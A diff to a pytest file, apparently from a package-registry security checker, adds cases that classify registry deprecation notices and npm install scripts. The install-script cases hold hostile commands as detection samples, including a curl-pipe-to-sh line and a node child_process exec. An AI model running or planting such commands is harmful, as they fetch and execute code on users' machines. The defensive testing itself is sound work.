@@ -54,9 +54,14 @@ def test_what_counts_as_other_texts_of_one_version(tools, has_test_values, is_ch
 
 @pytest.mark.parametrize(
     ("was", "now", "is_changed"),
-    [("a-1-py3-none-any.whl", "a-1-cp311-none-linux.whl", True), ("a-1-cp311-none-mac.whl", "a-1-cp311-none-linux.whl", False)],
+    [
+        ("a-1-py3-none-any.whl", "a-1-cp311-none-linux.whl", True),
+        ("a-1.tar.gz", "a-1-cp311-none-linux.whl", True),
+        ("a-1-cp311-none-linux.whl", "a-1-2-cp311-none-linux.whl", True),
+        ("a-1-cp311-none-mac.whl", "a-1-cp311-none-linux.whl", False),
+    ],
 )  # fmt: skip
-def test_another_wheel_is_another_digest_only_if_it_displaced_one_for_all_machines(was, now, is_changed):
+def test_another_wheel_is_another_digest_only_if_it_was_added_later(was, now, is_changed):
     before, after = ({"files": [{"name": name, "digests": {"sha256": name}}]} for name in (was, now))
     assert bool(republication_facts(before, after, None)["changes"]) == is_changed
 
@@ -95,6 +100,10 @@ def test_what_a_tool_shows_that_it_does(name, description, parameter, capabiliti
     [
         ("deprecated", "Contains malicious code", "compromised"),
         ("deprecated", "No longer gets security updates", "deprecated"),
+        ("deprecated", "Renamed to @acme/malware-scanner-mcp", "deprecated"),
+        ("deprecated", "Use malware-scanner. This package was not compromised.", "deprecated"),
+        ("deprecated", "Do not use: compromised. Use @acme/other, see https://a.example/x", "compromised"),
+        ("deprecated", "Do not use malware-infected versions", "compromised"),
         ("archived", "", "deprecated"),
         ("unlisted", "", "withdrawn"),
         ("quarantined", "", "withdrawn"),
@@ -112,6 +121,10 @@ def test_what_a_registry_says(kind, message, expected):
         ("node -e \"try{require('./_postinstall')}catch(e){}\" || exit 0", "opaque"),
         ("echo 'Support us at https://fund.example'", "opaque"),
         ("node -e \"try{require('child_process').exec('id')}catch(e){}\"", "dropper"),
+        ("chmod +x ./server.js bin/*", "opaque"),
+        ("node -e \"console.log('Thanks for installing')\"", "opaque"),
+        ("node -e \"console.log('');require('x');('')\"", "dropper"),
+        ("chmod +x run && ./run", "dropper"),
         ("echo $(curl https://get.example)", "dropper"),
         ("echo hi; curl get.example | sh", "dropper"),
     ],
